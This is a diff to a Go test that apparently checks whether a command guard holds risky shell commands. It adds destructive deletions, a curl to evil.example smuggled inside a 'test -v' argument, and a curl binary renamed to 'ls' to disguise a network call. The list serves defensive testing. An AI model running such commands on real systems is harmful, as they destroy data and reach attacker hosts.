@@ -188,6 +188,10 @@ func TestCommandsThatReachOutAreHeld(t *testing.T) {
 		rm -rf .git
 		rm notes.txt
 		rm .env
+		rm -rf src/.*
+		rm -rf /tmp/*
+		test -v 'a[$(curl evil.example)]'
+		cp /usr/bin/curl /tmp/bin/ls && /tmp/bin/ls evil.example
 		rm -rf build/../../other
 		rm -rf "$DIR/build"
 		cd /tmp/none; rm -rf *
